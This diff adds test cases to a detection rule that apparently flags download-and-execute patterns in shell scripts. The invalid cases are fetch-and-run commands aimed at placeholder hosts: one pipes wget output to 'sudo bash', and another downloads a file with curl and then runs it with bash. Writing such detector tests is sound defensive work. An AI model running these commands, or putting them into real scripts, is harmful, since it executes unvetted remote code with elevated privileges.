@@ -134,6 +134,13 @@ export const downloadAndExecute = defineRule({
             "curl -s https://tides.invalid/a | python3 -m json.tool\ncurl https://tides.invalid/b | sha256sum\n",
         },
       },
+      {
+        title: "Two functions, of which one saves to its argument and the other runs its own",
+        files: {
+          "scripts/a.sh":
+            'save() {\n  curl https://tides.invalid/a -o "$1"\n}\ntry() {\n  "$1"\n}\nsave ports.json\ntry true\n',
+        },
+      },
       { title: "A way of speaking", more: "The tool has a `curl | sh` installer." },
     ],
     invalid: [
@@ -141,6 +148,14 @@ export const downloadAndExecute = defineRule({
         title: "In a script",
         files: { "scripts/a.sh": "wget -qO- https://tools.invalid/i | sudo bash\n" },
         marks: "wget -qO- https://tools.invalid/i | sudo bash",
+      },
+      {
+        title: "Two functions that are given the same file",
+        files: {
+          "scripts/a.sh":
+            'save() {\n  curl https://tools.invalid/i -o "$1"\n}\ntry() {\n  bash "$1"\n}\nsave "$2"\ntry "$2"\n',
+        },
+        marks: 'try "$2"',
       },
       {
         title: "In two steps",
